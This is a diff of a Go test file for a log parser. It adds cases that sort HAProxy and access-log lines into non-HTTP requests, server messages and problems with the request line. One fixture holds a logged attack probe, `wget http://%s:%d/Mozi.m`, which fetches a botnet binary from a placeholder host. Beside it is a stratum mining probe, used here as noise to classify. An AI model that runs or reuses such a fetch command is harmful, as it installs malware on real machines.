@@ -49,6 +49,7 @@ func TestLogNoiseIsCountedApart(t *testing.T) {
 		{"", logStart + `"GET  HTTP/1.1" 400 157`, "1 non-HTTP request"},
 		{"", logStart + `"27;wget%20http://%s:%d/Mozi.m HTTP/1.0" 400 157`, "1 non-HTTP request"},
 		{"", logStart + `"{\x22id\x22: 1, \x22url\x22: \x22stratum://x\x22}" 400 157`, "1 non-HTTP request"},
+		{"", logStart + `"quit" 200 157 "-" "-"`, "1 non-HTTP request"},
 		{"", logStart + `"PRI * HTTP/2.0" 400 157`, "1 * request"},
 		{"", `lb haproxy[1]: Server app/a is DOWN, info: "Connection refused"`, "1 server message"},
 		{"", `lb haproxy[1]: [NOTICE]   (1) : path to executable is /usr/sbin/haproxy`, "1 server message"},
@@ -60,6 +61,7 @@ func TestALogLineThatMayHideATargetIsAProblem(t *testing.T) {
 	checkData(t, read.Log, []dataCase{
 		{"", logStart + `GET /a 200 "-" "agent"`, noRequestLine},
 		{"", logStart + `"GET /a"\b HTTP/1.1" 200 1`, noRequestLine},
+		{"", logStart + `"GET" 200 1 "/a"`, "1 problem: the request target is ne"},
 		{"", haproxyStart + `"GET /a`, noRequestLine},
 		{"", logStart + `"GET /a` + logStart + `"GET /b HTTP/1.1" 200 1`, noRequestLine},
 		{"", logStart + `"GET /a HTTP/1.1" 200 1` + logStart + `"GET /b HTTP/1.1" 200 1`, "1 problem: two requests stand on on"},
